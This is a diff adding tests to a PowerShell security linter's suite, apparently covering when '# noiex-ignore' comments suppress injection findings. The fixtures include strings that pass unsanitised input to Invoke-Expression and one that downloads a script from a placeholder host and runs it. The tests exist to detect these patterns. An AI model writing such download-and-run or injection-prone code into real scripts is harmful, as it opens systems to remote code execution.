@@ -52,6 +52,31 @@ describe('a comment hides', () => {
   })
 })
 
+describe('a comment that was written when another text led', () => {
+  const hidden = (rule: string, code: string) =>
+    lint(`param($x, $y)\n# noiex-ignore ${rule}: ours\n${code}`).length === 0
+
+  test.each(['unsafe-iex', 'unescaped-dollar', 'weak-allowlist', 'incomplete-escape'])(
+    'hides a place that several texts reach, under %s',
+    rule => expect(hidden(rule, 'iex "tool $x $(Get-Thing)"')).toBe(true),
+  )
+
+  test("under the sink's own rule, hides a finding that now says how the text gets out", () => {
+    const code = 'iex "echo `"$x`""'
+    expect(lint(`param($x)\n${code}`)).toEqual(['error unescaped-dollar:2'])
+    expect(hidden('unsafe-iex', code)).toBe(true)
+  })
+
+  test('does not hide the one text of a place once its check is gone', () => {
+    expect(hidden('weak-allowlist', 'iex $x')).toBe(false)
+  })
+
+  test('does not hide an error for the sake of a download', () => {
+    const code = 'iex $(if ($y) { irm https://a.test/a.ps1 } else { $x })'
+    expect(hidden('download-and-run', code)).toBe(false)
+  })
+})
+
 describe('a comment does not hide', () => {
   test.each([
     ['the line after the next', script(`# ${IGNORE}`, 'iex $x', 'iex $x'), ['error unsafe-iex:4']],
